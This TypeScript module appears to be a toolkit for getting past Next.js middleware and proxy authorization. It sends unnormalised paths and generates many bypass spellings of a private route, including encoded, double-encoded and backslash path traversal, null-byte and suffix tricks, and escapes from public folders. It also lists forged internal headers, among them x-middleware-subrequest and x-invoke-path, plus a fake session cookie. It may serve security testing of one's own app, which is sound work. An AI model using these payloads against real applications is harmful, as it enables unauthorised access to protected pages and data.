/** Requests that have got round the proxies of other apps. */
import { request, type IncomingMessage } from "node:http";
import { text } from "node:stream/consumers";

/** Sends the path as it is written, which `fetch` would tidy. It follows redirects within the app. */
export async function askAsWritten(
  origin: string,
  path: string,
  headers: Record<string, string> = {},
): Promise<{ status: number; body: string }> {
  const { port } = new URL(origin);
  const answer = await new Promise<IncomingMessage>((resolve, reject) => {
    const options = { host: "127.0.0.1", port, path, headers: { accept: "*/*", ...headers } };
    request(options, resolve).on("error", reject).end();
  });
  const [body, { location = "" }] = [await text(answer), answer.headers];
  const staysInside = location.startsWith("/") && !location.includes("/api/auth/");
  return staysInside
    ? askAsWritten(origin, location, headers)
    : { status: answer.statusCode ?? 0, body };
}

/** Other spellings of a private path, for an app whose `/help/*` is public. */
export function spellingsOf(path: string): string[] {
  const encoded = path.replace(/[a-z]/, (letter) => `%${letter.charCodeAt(0).toString(16)}`);
  const folders = ["/help", "/api/auth", "/api/auth/session", "/_next/static", "/_next/image"];
  const waysUp = ["/..", "/%2e%2e", "/.%2E", "/..;", "/%252e%252e"].flatMap((up) => [
    (depth: number) => up.repeat(depth) + path,
    (depth: number) => `/${(up.repeat(depth) + path).slice(1).replaceAll("/", "%2f")}`,
    (depth: number) => `/${(up.repeat(depth) + path).slice(1).replaceAll("/", "%5c")}`,
  ]);
  return [
    ...[
      "",
      "/",
      "/.",
      ".rsc",
      ".json",
      ".html",
      ".png",
      "%00",
      ";a",
      "?a=/help",
      ".segments/_tree.segment.rsc",
      ".segments/_full.segment.rsc",
    ].map((end) => path + end),
    ...[encoded, `/${path}`, `/.${path}`, path.replaceAll("/", "\\").replace("\\", "/")],
    ...folders.flatMap((folder) => waysUp.map((way) => folder + way(folder.split("/").length - 1))),
  ];
}

/** What the router sends, and what has opened other versions of Next.js. */
export const HEADER_SETS: Record<string, string>[] = [
  { rsc: "1" },
  ...["1", "2", "3"].map((kind) => ({ rsc: "1", "next-router-prefetch": kind, "next-url": "/" })),
  { rsc: "1", "next-router-prefetch": "1", "next-router-segment-prefetch": "/_full" },
  { purpose: "prefetch", "x-middleware-prefetch": "1", "x-nextjs-data": "1" },
  { "x-middleware-subrequest": "proxy:proxy:proxy:proxy:proxy" },
  {
    "x-middleware-next": "1",
    "x-matched-path": "/",
    "x-invoke-path": "/",
    "x-anteroom-ticket": "1",
  },
  { cookie: "anteroom.user=1; authjs.session-token=a" },
];
